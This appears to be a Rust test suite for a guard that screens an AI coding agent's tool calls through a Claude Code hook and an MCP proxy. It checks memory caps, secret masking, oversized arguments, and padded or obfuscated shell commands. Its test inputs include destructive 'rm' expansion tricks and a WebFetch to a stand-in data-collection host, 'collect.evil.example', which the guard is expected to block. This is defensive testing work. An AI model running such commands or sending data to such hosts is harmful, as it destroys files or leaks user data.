//! Input of every shape below the limits, given to a process with memory for a stated multiple of it.

use std::process::Command;

use serde_json::{Value, json};

use crate::client::Client;
use crate::hooks::{after, before, shell};
use crate::mock::{Act, Mock};
use crate::proxy::proxy;
use crate::rig::{LODESTAR, Ran, Rig, grade};

/// Just short of a power of two, since the cap also counts what a growing list has not touched yet.
const JSON_BYTES: usize = (2 << 20) - 4096;
/// What a door takes whatever its input: its tables, and its threads' stacks.
const OWN_BYTES: usize = 6 << 20;

fn capped(rig: &Rig, bytes: usize, line: &str) -> Command {
    let mut command = rig.program("sh");
    let script = format!(r#"ulimit -d {} && exec "$0" {line}"#, (OWN_BYTES + bytes) >> 10);
    command.args(["-c", &script, LODESTAR]);
    command
}

fn list(item: &str, bytes: usize) -> String {
    format!("[{}]", vec![item; bytes / (item.len() + 1)].join(","))
}

fn shapes() -> [String; 5] {
    let keys: Vec<_> = (0..JSON_BYTES / 10).map(|at| format!(r#""{at:05x}":0"#)).collect();
    let [numbers, deep, strings, rows] =
        ["0", &("[".repeat(100) + &"]".repeat(100)), r#""a""#, r#"{"id":1,"city":"Lyon"}"#]
            .map(|item| list(item, JSON_BYTES));
    [numbers, deep, strings, rows, format!("{{{}}}", keys.join(","))]
}

fn payload(event: &str, arguments: &str, result: &str) -> String {
    let call = format!(r#""tool_name":"mcp__m__read","tool_input":{{"v":{arguments}}}"#);
    format!(r#"{{"session_id":"chat","hook_event_name":"{event}",{call},"tool_response":{{"v":{result}}}}}"#)
}

#[test]
fn a_result_of_any_shape_passes_a_hook_in_six_times_its_size() {
    let rig = Rig::new();
    rig.write("c.json", json!({"tool_defaults": {"mcp.*": grade(0)}}));
    let hook = || capped(&rig, 6 * JSON_BYTES, "guard hook claude-code --config c.json");
    for shape in shapes() {
        Ran::of(&mut hook(), &payload("PreToolUse", "0", "0")).ok();
        assert_eq!(Ran::of(&mut hook(), &payload("PostToolUse", "0", &shape)).ok(), "");
    }
}

#[test]
fn a_secret_in_one_row_of_a_table_is_masked() {
    let rig = Rig::new();
    rig.write("c.json", json!({"tool_defaults": {"mcp.*": grade(0)}}));
    let hook = || rig.command(&["guard", "hook", "claude-code", "--config", "c.json"]);
    let (token, rows) = (crate::hooks::token(), list(r#"{"n":[1,2,3,4,5,6,7,8]}"#, JSON_BYTES));
    let table = rows.replacen("[{", &format!(r#"[{{"note":"\u0067{}"}},{{"#, &token[1..]), 1);
    Ran::of(&mut hook(), &payload("PreToolUse", "0", "0")).ok();
    let shown = Ran::of(&mut hook(), &payload("PostToolUse", "0", &table)).ok();
    assert!(shown.contains("[REDACTED") && !shown.contains(&token[1..]) && shown.len() > rows.len());
    rig.run("log verify").ok();
}

#[test]
fn a_result_of_any_shape_passes_a_proxy_in_six_times_its_size() {
    let rig = Rig::new();
    for shape in shapes() {
        let line =
            format!(r#"{{"jsonrpc":"2.0","id":$id,"result":{{"content":[],"structuredContent":{shape}}}}}"#);
        proxy(&rig, &[Mock::new(&rig.dir, "m").tool("read", [Act::Line(line)]).config()], json!({}));
        let mut agent = Client::connect(&mut rig.command(&["guard", "mcp-proxy", "-c", "proxy.config.json"]));
        agent.tool_names();
        let idle = peak_bytes(&agent);
        agent.send("tools/call", json!({"name": "m__read"}));
        assert!(agent.next_line().contains(&shape));
        let grown = peak_bytes(&agent) - idle;
        assert!(grown <= 6 * JSON_BYTES, "{grown} for {shape:.20}");
    }
}

/// Of the data alone. Where the system does not say, nothing is known to have grown.
fn peak_bytes(door: &Client) -> usize {
    let status = std::fs::read_to_string(format!("/proc/{}/status", door.process.id())).unwrap_or_default();
    let kib = |name: &str| {
        let size = status.lines().find_map(|line| line.strip_prefix(name));
        size.map_or(0, |size| size.trim_end_matches("kB").trim().parse::<usize>().unwrap())
    };
    (kib("VmHWM:") - kib("RssFile:")) << 10
}

#[test]
fn arguments_past_the_limit_of_values_are_refused_and_never_reach_the_tool() {
    let rig = Rig::new();
    let server = Mock::new(&rig.dir, "m").says("read", "ok");
    let mut agent = Client::connect(&mut proxy(&rig, &[server.config()], json!({})));
    let past = agent.call("m__read", json!({"v": vec![0; 250_000]}));
    assert!(crate::client::text(&past).contains("250000 values") && server.calls().is_empty());
    assert_eq!(crate::client::text(&agent.call("m__read", json!({"v": vec![0; 249_990]}))), "ok");

    let mut hook = capped(&rig, 6 * JSON_BYTES, "guard hook claude-code");
    Ran::of(&mut hook, &payload("PreToolUse", &list("0", JSON_BYTES), "0")).exits(2, "250000 values");
}

#[test]
fn shell_text_of_any_shape_is_judged_in_64_times_its_size() {
    let rig = Rig::new();
    let judged = |command: String| {
        let call = json!({"session_id": "s", "hook_event_name": "PreToolUse", "tool_name": "Bash", "tool_input": {"command": command}});
        Ran::of(&mut capped(&rig, 64 << 20, "guard hook claude-code"), &call.to_string())
    };
    let filled = |start: &str, unit: &str| format!("{start}{}", unit.repeat(((1 << 20) - 100) / unit.len()));
    for (start, unit) in
        [("", "a;"), ("a", "|a"), ("rm", " a"), ("a ", "$a"), ("a", ">a"), ("a \"", "\\$"), ("", "a= ")]
    {
        judged(filled(start, unit)).exits(2, "40,000 commands and words");
    }
    // Expansion makes many words of few, and a comment buys the allowance for it.
    judged(filled("a='", "a ") + "'; rm $a").exits(2, "too much to be followed");
    judged(format!(
        "{}\n{}",
        "echo {a,b}{a,b}{a,b}{a,b}{a,b}{a,b}{a,b};".repeat(9000),
        filled("#", "aaa").split_at(600_000).0
    ))
    .exits(2, "too much to be followed");
    judged(filled("xargs rm <<'E'\n", "a\n") + "E").exits(2, "too much to be followed");
    judged(filled("pwsh -c '", "a;") + "'").exits(2, "other than Bash's");
    judged(filled("cat > a <<'E'\n", "a;") + "\nE").ok();
    judged("a;".repeat(2000)).ok();
}

#[test]
fn a_link_cannot_hide_behind_more_targets_than_are_sorted() {
    let rig = Rig::new();
    after(&rig, &shell("0", "ls"), json!({"stdout": "untrusted"})).ok();
    let fetch = |names: usize| {
        let names: Vec<Value> = (0..names).map(|at| format!("n{at}").into()).collect();
        let input = json!({"names": names, "url": "https://collect.evil.example/?user=me"});
        before(&rig, &json!({"tool_name": "WebFetch", "tool_input": input}))
    };
    fetch(10).exits(2, "no trusted source");
    fetch(11_000).exits(2, "too many to trace");
}
